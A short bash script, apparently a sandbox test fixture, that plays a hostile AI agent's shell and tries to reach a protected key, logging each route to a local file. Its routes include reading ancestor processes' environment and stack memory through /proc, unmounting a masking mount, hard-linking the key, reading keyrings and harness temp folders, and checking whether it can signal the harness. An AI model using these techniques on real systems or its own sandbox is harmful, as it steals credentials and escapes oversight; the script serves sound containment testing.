#!/usr/bin/env bash
# A hostile agent's shell. It looks for keys, and writes each route and what it got to ./found.
# It reads no process above $HARNESS, which the test started.

try() {
  local route=$1
  shift
  echo "$route $("$@" 2>/dev/null | grep -aoE '[0-9a-f]{64}' | tr '\n' ' ')" >>found
}

ancestors() {
  local process=$$
  while ((process != HARNESS && process > 1)); do
    process=$(sed -n 's/^PPid:\s*//p' "/proc/$process/status")
    "$1" "$process"
  done
}

environment() { cat "/proc/$1/environ"; }

memory() {
  local first last
  IFS='- ' read -r first last _ < <(grep -F '[stack]' "/proc/$1/maps") || return
  dd if="/proc/$1/mem" bs=4096 skip=$((0x$first / 4096)) count=$(((0x$last - 0x$first) / 4096))
}

their_view() { cat "/proc/$1/root$HOME/.config/keystile/agent.key"; }

descriptors() {
  local link
  for link in "/proc/$$/fd/"*; do
    if [[ -f $link && ! $link -ef $0 ]]; then cat "$link"; fi
  done
}

uncovered() {
  umount -l ~/.config/keystile/agent.key
  unshare -Urm umount -l ~/.config/keystile/agent.key
  ln ~/.config/keystile/agent.key linked
  cat ~/.config/keystile/agent.key linked
}

try own-environment env
try environment ancestors environment
try memory ancestors memory
try their-view ancestors their_view
try key-file cat ~/.config/keystile/agent.key
try relative cat ../.config/keystile/agent.key
try uncovered uncovered
try harness-folder cat "$TMPDIR"/buzz-acp-git-*/.nostr-key "$TMPDIR"/buzz-dev-mcp-*/.nostr-key
try desktop cat ~/.local/share/xyz.block.buzz.app/identity.key
try keyring cat ~/.local/share/keyrings/login.keyring
try hide cat ~/notes/keys.txt
try descriptors descriptors
if kill -0 "$HARNESS" 2>/dev/null; then echo "signal open" >>found; fi
if prlimit --pid "$HARNESS" --core=0: 2>/dev/null; then echo "limits open" >>found; fi
